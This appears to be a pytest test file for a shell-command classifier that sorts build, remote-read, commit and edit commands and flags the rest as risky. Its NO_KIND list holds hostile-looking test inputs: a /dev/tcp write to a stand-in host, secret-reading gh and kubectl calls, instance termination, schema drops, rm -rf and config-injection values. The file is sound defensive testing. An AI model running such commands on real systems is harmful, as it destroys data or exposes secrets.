"""Each line of these lists is a command. They are model-labelled, and never run."""

import pytest

from pev.shell import classify

LINES = {
    "check": r"""
npm t; npm run -s lint:fix; npm -w web run build; npm run test -w web -- -t 'a b'
yarn test:unit; yarn run jest; yarn workspace a build; pnpm -F a exec tsc; bun run build
npx --no-install eslint .; npx c8 mocha; npx nx affected -t lint test; node --check a.js
python3.12 -m mypy .; python tests/test_a.py; python -m coverage run -m pytest; tox; nox -s tests
uv run --frozen pytest; . venv/bin/activate; export APP_MODE=test; RUSTFLAGS='-D warnings' cargo t
make format-go check-types test-auth auth-test build-parser; npm run format:check:all
gradle :shop:check :shop:testFreeDebugUnitTest; nx run shop:lint; ./scripts/check_links.sh
make; make -j 8 all; make test TEST=a V=1; just fmt; mise run test:ci; mise lint; ninja
./scripts/lint.sh --fix; bash test.sh; bin/rspec; php vendor/bin/phpunit; ruby -Itest test/a_test.rb
gradle clean build -Pfast=true; mvn -B package; sbt scalafmtCheckAll; dotnet build -c Release
gcc-13 -Wall -o a a.c; cmake --build b --target tests -j 4; zig build; python -m build -n
xcrun simctl list devices; xcrun --sdk macosx swift test
rustup target list --installed; dotnet --list-sdks; swift package dump-package; mix app.tree
php bin/console lint:yaml config; gem which rake; xcodebuild -showsdks; composer dumpautoload -o
xcodebuild test -scheme A -only-testing:ATests/B; pytest -k 'deploy and install'; go test ./deploy
for p in a b; do pytest tests/a.py $p; done; prettier --write *.md src/*.{ts,tsx}
""",
    "remote_read": r"""
gh pr list -R a/b; gh api -X GET search/issues -f q=x; gh api graphql -f query='{ viewer { id } }'
gh run watch 1; gh api repos/{owner}/{repo}/pulls?state=open; gh search code x; gh auth status
git fetch --all --prune; git remote show origin
AWS_PROFILE=dev aws --region r rds describe-db-instances
kubectl get po -o 'jsonpath={.items[*].metadata.name}'; kubectl logs -f a
kubectl rollout status deploy/a
gcloud compute instances describe a --zone z; az aks show -n a -g b; docker compose -f a.yml ps
""",
    "commit": r"""
git -C sub add -A; git add *.py; git commit -qm "$(date)"; git -c user.name=a commit --amend -m b
git checkout -b a origin/b; git checkout -; git branch -d a; git stash -u; git stash pop
git reset f
GIT_EDITOR=true git rebase --continue; git revert --no-edit HEAD; git tag -a v1 -m one; git rm a
""",
    "edit": r"""
echo a > f; cat a >> b; mkdir -p a/{b,c}; cp a{,.bak}; rm -r a; rm -f *.orig; ls | tee f; > f
sed -E -i -e s/a/b/ f; chmod 755 f; sort -o f f; mv -t d a b
""",
}
NO_KIND = r"""
make clean; make test-and-ship; make test-setup; make db-test-reset; make -f - test; make $target
make format-disk; make format-sdcard; make check-in; just verify-payment; npm run ci:trigger
npm run card:format; ./format_drive.sh; gradle :app:formatCard; make wreck-test-files
make build-flash; make kill-tests; rake validate_orders; python analyze_and_mail.py
make test ARGS=x; make te*; npm run --foo test deploy; npm run build -- --deploy; npm run e2e:prod
npm test --script-sh=x; pnpm ci; bun ci; yarn dlx jest; npx rm x; npx pytest; npx npm test
pnpm exec rm x; mise run test ::: deploy; mise exec -- rm x; nx run a:deploy; turbo run build deploy
./scripts/build.sh deploy; ./run.sh; python -m http.server; python -m npm test; bash -x deploy.sh
gradle clean; mvn clean; mvn a.b:c:1:test; sbt 'testOnly a; publish'; rake; just; go mod tidy
pytest $args; pytest -o addopts=x; pylint --init-hook=x a; cargo +nightly publish; rustc -
CC=./x make; npm_config_script_shell=x npm test; DEPLOY=1 make; A='b c' make; A=$b make
export PATH=.; go generate ./...; npx prisma generate; python -m build; uv build; hatch build
rustup target add x; dotnet tool update x; swift package update; xcrun simctl erase all; bin/console
php bin/console doctrine:schema:drop; gem list --remote; mix deps.get; forge test --ffi
DATABASE_URL=postgres://h/d pytest; source env.sh; ./git add a; ./rm a; ./gh pr list
gh api a -X POST; gh api a --input f; gh api graphql -F query=@f; gh api a/actions/secrets
gh pr view -R $r --web
gh api https://example.invalid; kubectl -s https://example.invalid get po; kubectl get -f s.yaml
kubectl get secre?s; kubectl get $what; aws lambda list-functions
aws ec2 --a list-b terminate-instances
aws --endpoint-url u s3 ls; gcloud run services describe a; az webapp config appsettings list
docker compose config
git commit -n -m a; git commit -m $a; git add -p; git rebase -i main
git fetch https://example.invalid/a
git -c core.fsmonitor=x add a; git -ccore.pager=x add a; git --git-dir=x add a; git checkout $b
git apply a.patch
sed -i -f s f; sed -i"../*" s/a/b/ f; cp -s a b; cp a; chmod u+s f; ln -s a b; rm -rf a
rmdir -p a/b
echo a > /dev/tcp/example.invalid/80
"""


def commands(text):
    for line in text.strip().splitlines():
        yield from [line] if line.startswith("for ") else line.replace("a; p", "a;p").split("; ")


@pytest.mark.parametrize("kind", LINES)
def test_kinds(kind):
    def is_just_that(line):
        segments = classify(line).segments
        kinds = {kind for segment in segments for kind in segment.kinds}
        return kinds == {kind} and not any(segment.other_effects for segment in segments)

    assert [line for line in commands(LINES[kind]) if not is_just_that(line)] == []


def test_what_no_kind_accounts_for():
    def has_other_effects(line):
        return any(segment.other_effects for segment in classify(line).segments)

    assert [line for line in commands(NO_KIND) if not has_other_effects(line)] == []


def test_a_segment_can_be_of_several_kinds():
    assert classify("npm test > log").segments[0].kinds == ("check", "edit")
    assert classify("git pull").segments[0].kinds == ("remote_read", "commit")


def test_a_wrapper_that_only_passes_a_command_on_has_no_effect_of_its_own():
    timeout, make = classify("timeout 5 make deploy").segments
    assert (timeout.read_only, timeout.other_effects, make.other_effects) == (False, False, True)
    assert classify("sudo make").segments[0].other_effects
